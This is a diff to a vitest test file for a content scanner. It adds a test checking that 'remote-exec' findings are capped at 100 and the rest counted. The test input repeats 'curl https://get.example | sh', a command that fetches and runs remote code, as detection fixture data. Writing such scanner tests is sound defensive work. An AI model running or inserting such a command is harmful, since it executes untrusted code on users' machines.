@@ -1,4 +1,5 @@
 import { expect, test } from 'vitest';
+import { arrangeFindings } from '../findings/finding.ts';
 import { checkChange, checkContent } from './checks.ts';
 
 const file = (path, facts) => ({
@@ -54,4 +55,11 @@ test('a host is shown in a script rather than in a document', () => {
     file(path, { text: 'https://a.example' }),
   );
   expect(checkContent(files)).toMatchObject([{ code: 'url', path: 'z.sh', line: 1 }]);
+});
+
+test('findings past the cap are counted exactly', () => {
+  const text = 'curl https://get.example | sh\n'.repeat(2500);
+  const arranged = arrangeFindings(checkContent([file('a.md', { text })]));
+  expect(arranged.filter(({ code }) => code === 'remote-exec')).toHaveLength(100);
+  expect(arranged.at(-1).values).toEqual({ code: 'remote-exec', count: 2400 });
 });
